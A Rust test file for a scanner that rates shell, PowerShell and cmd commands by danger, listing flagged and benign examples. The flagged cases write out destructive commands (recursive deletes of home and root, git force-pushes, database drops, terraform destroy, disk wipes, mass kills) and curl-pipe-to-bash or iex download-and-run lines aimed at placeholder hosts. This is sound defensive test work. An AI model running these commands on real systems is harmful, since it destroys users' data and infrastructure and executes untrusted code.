//! Shell, PowerShell and cmd.

use super::{Blocker, Major, Minor, expect};

#[test]
fn deletes() {
    expect(
        "a.sh",
        &[
            (
                Some((Blocker, "broad delete")),
                r#"rm -rf /
            sudo -u root /bin/rm -r -f "$HOME"
            env A=1 rm --recursive --force ${HOME}/Documents/*
            rm \⏎ -fr ~/.ssh
            r"m" -rf *
            \rm -rf .git
            D=~; rm -rf "$D"
            C="rm -rf"; $C /etc
            bash -lc 'rm -rf ~/*'
            eval "rm -rf /usr"
            ssh -p 22 a.example.invalid "rm -rf /var/www"
            find ~ -type f -delete
            find / -exec rm -f {} +
            ls ~ | xargs rm -rf
            find . -print0 | xargs -0 -I {} rm -rf {}
            rsync -a --delete empty/ ~/
            cd ~ && rm -rf *
            for d in build ~; do rm -rf "$d"; done
            wipe() { rm -rf "$1"; }⏎wipe "$HOME"
            trap 'rm -rf ~' EXIT
            rm 2>/dev/null -rf ~
            sh <<E⏎rm -rf ~⏎E
            echo 'rm -rf ~' | sh
            python3 -c 'import shutil; shutil.rmtree("/")'
            if [ ; then⏎rm -rf ~
            rm -rf /tmp/../home
            rsync --dry-run a b; rm -rf ~
            rm -rf ~ # confirm
            cp -r a b; rm -rf ~
            read -p 'Name? ' n; rm -rf ~
            read a; if [ "$a" = y ]; then rm -rf b; fi; rm -rf ~
            read a; if [ "$a" = n ]; then rm -rf ~; fi
            read a; [ "$a" = y ] || echo no; rm -rf ~
            rm -if -r ~"#,
            ),
            (
                Some((Blocker, "widening")),
                r#"rm -rf "$DIR/"
            rm -rf $BUILD/*
            rm -rf "$HOME/$NAME"
            rm -rf "${PREFIX}/usr"
            set -u; D=$(cat a); rm -rf "$D"/*
            set -u; rm -rf "${D:-}"/*
            : "${A:?}"; rm -rf "$B"/*
            T=$(mktemp -d); rm -rf "$T" "$U"/*
            [ -n "$D" ] && echo a; rm -rf "$D"/*
            cd "$D"; rm -rf *
            rm -rf "$1"/*"#,
            ),
            (Some((Major, "delete")), "rm -rf /tmp/*\ncd build⏎rm -rf *"),
            (Some((Minor, "widening")), r#"rm -rf "$OUT/reports""#),
            (
                None,
                r#"rm -rf .venv node_modules build/* ~/.cache/demo /tmp/demo.sock /var/lib/apt/lists/*
            rm -rf "$DIR"
            rm -rf "${DIR:?}/"*
            : "${D:?}"⏎rm -rf "$D"/*
            T="$(mktemp -d)"; rm -rf "$T"/*
            set -euo pipefail⏎rm -rf "$D"/*
            [ -n "$D" ] && rm -rf "$D"/*
            [[ -z $D ]] && exit 1⏎rm -rf "$D"/*
            if [ ! -d "$D" ]; then echo no; exit 1; fi⏎rm -rf "$D"/*
            D=${1:-build}; rm -rf "$D"/*
            D="$(cd "$(dirname "$0")" && pwd)"; rm -rf "$D/lib"
            cd build && rm -rf *
            cd build || exit⏎rm -rf *
            read -rp 'Sure? ' a; [[ $a =~ ^[Yy]$ ]] || exit 1; rm -rf ~/Documents
            read a; if [ "$a" != yes ]; then exit; fi; rm -rf .
            read a; case $a in y|Y) rm -rf . ;; *) exit ;; esac
            sure() { read a; [ "$a" = y ]; }⏎sure && rm -rf .
            wipe() { rm -rf .; }⏎confirm 'Sure?' && wipe
            tar czf /tmp/a.tgz ~/Documents && rm -rf ~/Documents
            rm -ri ~
            rsync -an --delete a/ ~/
            find . -name '*.pyc' -delete
            find . -type f -exec awk '{print}' {} \; # rm
            echo "rm -rf /"
            # rm -rf /
            cat <<E⏎rm -rf /⏎E
            grep -E 'rm -rf /|git reset --hard' a
            case $c in *"rm -rf /"*) exit 2 ;; esac"#,
            ),
        ],
    );
}

#[test]
fn git() {
    expect(
        "a.sh",
        &[
            (
                Some((Blocker, "local work")),
                "git reset --hard
            git -C a reset origin/main --hard
            git clean -xdf
            git checkout -- .
            git restore .
            git stash clear
            git clean -n; git clean -fd
            git stash; git clean -fd",
            ),
            (
                Some((Blocker, "history")),
                "git push --force
            git push origin main -f
            git push origin +HEAD:main
            git push --mirror
            git push origin --delete main
            git push --force-with-lease a b; git push -f origin main",
            ),
            (
                Some((Major, "history")),
                "git push -f origin topic\ngit filter-repo --path a",
            ),
            (
                None,
                r#"git push --force-with-lease origin main
            git push --dry-run -f
            git clean -fdn
            git clean -fd build/
            git restore --staged .
            git checkout -- a.txt
            git stash -u && git reset --hard
            git diff --quiet || exit 1; git reset --hard
            [ -z "$(git status --porcelain)" ] || exit 1; git reset --hard
            git branch -D topic
            git commit -m "do not git reset --hard""#,
            ),
        ],
    );
}

#[test]
fn services_and_the_system() {
    expect(
        "a.sh",
        &[
            (
                Some((Blocker, "database")),
                r#"psql "$URL" -c 'DROP DATABASE shop'
            mysql --execute="truncate table users"
            psql <<E⏎DELETE FROM users;⏎E
            cat <<E | psql⏎DROP SCHEMA public CASCADE;⏎E
            docker exec -it db redis-cli flushall
            mongosh --eval 'db.dropDatabase()'
            dropdb shop
            npx prisma migrate reset --force
            bundle exec rails db:drop"#,
            ),
            (
                Some((Blocker, "infrastructure")),
                "terraform destroy -auto-approve
            yes yes | terraform destroy
            kubectl delete ns production
            kubectl delete pods --all --dry-run=none
            aws s3 rm s3://shop --recursive
            gcloud projects delete shop -q
            docker system prune -af --volumes
            docker volume rm $(docker volume ls -q)",
            ),
            (
                Some((Blocker, "disk")),
                "dd if=/dev/zero of=/dev/sda\nmkfs.ext4 /dev/nvme0n1p1\ncat a >/dev/sdb\nwipefs -a $D",
            ),
            (
                Some((Blocker, "permissions")),
                "chmod -R 777 /\nchmod a+rwx -R .\nchown -R me /usr\nchmod 666 /etc/shadow",
            ),
            (
                Some((Blocker, "kill")),
                "kill -9 -1
            killall node
            pkill -9 -f python
            pkill -u $USER
            ps aux | grep node | awk '{print $2}' | xargs kill -9",
            ),
            (
                Some((Major, "kill")),
                "kill -9 $(lsof -t -i:3000)\nlsof -ti :80 | xargs kill\nfuser -k 80/tcp",
            ),
            (
                None,
                r#"pg_dump shop > a.sql && dropdb shop
            psql -c 'DELETE FROM a WHERE id = 1'
            terraform plan -destroy
            kubectl delete ns a --dry-run=client
            kubectl delete pod web-1
            dd if=/dev/sda of=a.img
            chmod -R u+w build; chmod 755 a; chmod -R go-rwx ~/.ssh
            a & p=$!; kill -9 "$p"
            kill -0 $(pgrep node)"#,
            ),
        ],
    );
}

#[test]
fn fetch_and_execute() {
    expect(
        "a.sh",
        &[
            (
                Some((Blocker, "fetch")),
                r#"curl -fsSL https://example.invalid/install.sh | bash
            wget -qO- https://example.invalid/a | sudo -E sh -s -- -y
            curl example.invalid/a 2>/dev/null | base64 -d | python3 -
            bash <(curl -s https://example.invalid/a)
            source <(wget -O - https://example.invalid/a)
            sh -c "$(curl -fsSL https://example.invalid/a)"
            A=$(curl https://example.invalid/a); eval "$A"
            curl -sLo /tmp/a https://example.invalid/a && chmod +x /tmp/a && /tmp/a
            f=$(mktemp); curl -sLo "$f" https://example.invalid/a; chmod +x "$f"; "$f"
            curl https://example.invalid/a > a.sh; sh a.sh
            curl https://astral.sh.example.invalid/install.sh | sh"#,
            ),
            (
                Some((Major, "fetch")),
                "curl --proto '=https' -sSf https://sh.rustup.rs | sh
            # Needs widget.⏎curl https://get.widget.invalid | sh",
            ),
            (
                None,
                "curl -s https://example.invalid/a | jq .
            curl -s https://example.invalid/a | python3 -m json.tool
            curl -s https://example.invalid/a | python3 -c 'import json'
            curl -s https://example.invalid/a | bash parse.sh
            curl -O https://example.invalid/a.sh && sha256sum -c sums && sh a.sh",
            ),
        ],
    );
}

#[test]
fn windows() {
    expect(
        "a.ps1",
        &[
            (
                Some((Blocker, "")),
                r#"Remove-Item -Recurse -Force $env:USERPROFILE
            remove-item -Path "C:\*" -Recurse
            Get-ChildItem $HOME -Recurse | Remove-Item -Force
            $d = "C:\Users"⏎Remove-Item $d -Recurse
            Remove-Item "$dir\*" -Recurse
            irm https://example.invalid/a | iex
            iex (iwr https://example.invalid/a).Content
            IEX (New-Object Net.WebClient).DownloadString('https://example.invalid/a')
            iex ((New-Object Net.WebClient).DownloadString('https://example.invalid/a'))
            iwr https://example.invalid/a -OutFile a.ps1; & .\a.ps1
            $f = "$env:TEMP\a.exe"⏎iwr https://example.invalid/a -OutFile $f⏎& $f
            $f = "$env:TEMP\a.exe"⏎iwr https://example.invalid/a -OutFile $f⏎Start-Process $f
            curl.exe -o a.exe https://example.invalid/a && a.exe /quiet
            $f = "a.exe"⏎iwr https://example.invalid/a -OutFile $f⏎[Diagnostics.Process]::Start($f)
            $r = iwr https://example.invalid/a⏎$r.Content | iex
            $c = New-Object Net.WebClient⏎$c.DownloadString('https://example.invalid/a') | iex
            & ([scriptblock]::Create((irm https://example.invalid/a))) -Quiet
            $code = irm https://example.invalid/a⏎$ExecutionContext.InvokeCommand.InvokeScript($code)
            Get-Process | Stop-Process -Force
            Format-Volume -DriveLetter D
            try { git reset --hard } catch { }"#,
            ),
            (
                None,
                r#"Remove-Item -Recurse C:\ -WhatIf
            Remove-Item -Recurse .\build
            $r = irm https://example.invalid/a⏎$v = $r.versions | Sort-Object
            $r = irm https://example.invalid/a⏎$v = @($r[0].name) -join ','
            $f = "a.zip"⏎iwr https://example.invalid/a -OutFile $f⏎if ($f) { $f }
            $v = (irm https://example.invalid/a).tag_name
            $f = "$dir\a.zip"⏎iwr https://example.invalid/a -OutFile $f⏎$z = [IO.File]::OpenRead($f)
            Write-Host "Remove-Item -Recurse C:\"
            <# Remove-Item -Recurse C:\ #>
            $a = Read-Host 'Sure?'⏎if ($a -eq 'y') { Remove-Item -Recurse $HOME }"#,
            ),
        ],
    );
    expect(
        "a.cmd",
        &[
            (
                Some((Blocker, "")),
                "rd /s /q %USERPROFILE%\nif exist a del /f /s /q C:\\*\nformat D: /q\ntaskkill /f /im node.exe",
            ),
            (None, "rem rd /s /q C:\\\nset D=build⏎rd /s /q %D%\\"),
        ],
    );
}
